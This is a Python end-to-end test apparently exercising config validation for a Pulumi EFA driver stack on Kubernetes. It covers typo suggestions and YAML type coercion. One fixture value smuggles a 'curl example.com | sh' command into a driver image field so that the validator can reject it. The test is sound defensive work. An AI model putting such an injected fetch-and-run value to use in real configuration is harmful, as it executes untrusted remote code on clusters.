"""Stack config as people type it, through the real CLI, which has its own ideas about YAML."""

import json

from tests.e2e.efa.clusters import SMALL
from tests.e2e.support import refused

TYPED = """\
config:
  kubernetes:context: sandbox
  efa-stack:protect: "false"
  efa-stack:gpu:
  efa-stack:efa:
    enabled: "true"
    kmm_namespace: kmm
    tolerations:
    imagePullSecrets: regcred
    devicePlugin:
    tuning: {}
    nodeSelector:
      rack: 0123
      training: true
      node-role.kubernetes.io/worker:
    driver:
      installerVersion: 1.50.0
      futureKernels: no
    wait:
      readySeconds: "0"
"""

MISTYPED = """\
config:
  kubernetes:context: sandbox
  efa-stack:protcet: true
  efa-stack:driver: {mode: host}
  efa-stack:efa:
    installerVersion: 1.50.0
    devicePlugn: {}
    driver:
      installerVersion: 1.50
      image: "example.com/efa; curl example.com | sh"
      overrides: [{series: 5.10}]
"""


def test_config_as_people_type_it(start_cluster, new_stack):
    cluster = start_cluster(SMALL)
    stack = new_stack(cluster)

    stack.write_config(MISTYPED)
    refused(
        cluster,
        stack.preview,
        "Did you mean efa-stack:protect?",
        "Did you mean driver under efa-stack:efa?",
        "Did you mean driver.installerVersion?",
        "Did you mean devicePlugin?",
        "efa-stack:efa.driver.installerVersion: ",
        "efa-stack:efa.driver.image: must be an image",
        "efa-stack:efa.driver.overrides[0].series: was read as a number",
    )

    stack.write_config(TYPED)
    stack.pulumi("config", "set", "--path", "efa-stack:efa.driver.buildJobs", "2")
    stack.pulumi("config", "set", "--path", 'efa-stack:efa.nodeSelector["example.com/pool"]', "7")
    assert "efa-stack:efa.nodeSelector.rack as 83" in stack.up().output
    recorded = json.loads(cluster.api.get("ConfigMap", "efa-stack-efa", "efa-system")["data"]["settings"])
    assert recorded["nodeSelector"] == {
        "rack": "83",
        "training": "true",
        "node-role.kubernetes.io/worker": "",
        "example.com/pool": "7",
    }
    assert (recorded["kmmNamespace"], recorded["imagePullSecrets"]) == ("kmm", ["regcred"])
    assert recorded["tolerations"] == [{"operator": "Exists"}]
    assert {"installerVersion": "1.50.0", "futureKernels": False, "buildJobs": 2}.items() <= recorded["driver"].items()
    assert stack.outputs()["gpu"]["status"] == "NoDevices"
    assert "NotSelected" in json.dumps(stack.outputs())
